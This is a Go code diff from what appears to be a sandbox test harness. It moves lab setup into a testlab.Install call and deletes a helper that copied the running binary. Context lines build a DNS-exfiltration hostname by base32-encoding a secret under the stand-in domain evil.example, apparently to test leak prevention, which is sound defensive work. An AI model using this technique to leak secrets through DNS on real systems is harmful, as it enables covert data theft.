@@ -38,7 +38,7 @@ func Play(out io.Writer) error {
 		}
 		return err
 	}
-	if err := furnish(); err != nil {
+	if err := testlab.Install(workDir, policy); err != nil {
 		return err
 	}
 	leak := strings.ToLower(base32.StdEncoding.WithPadding(base32.NoPadding).EncodeToString([]byte(secret))) + ".evil.example"
@@ -65,17 +65,6 @@ func Play(out io.Writer) error {
 		}
 	}
 	return err
-}
-
-func furnish() error {
-	program, err := os.ReadFile("/proc/self/exe")
-	if err == nil {
-		err = testlab.FinishSeal()
-	}
-	if err != nil {
-		return err
-	}
-	return errors.Join(os.Mkdir(workDir, 0o700), os.WriteFile(self, program, 0o700), os.WriteFile(workDir+"/lab.hcl", []byte(policy), 0o600))
 }
 
 // runInLab runs a command in a new lab, and returns the names that the upstream resolver was asked for.
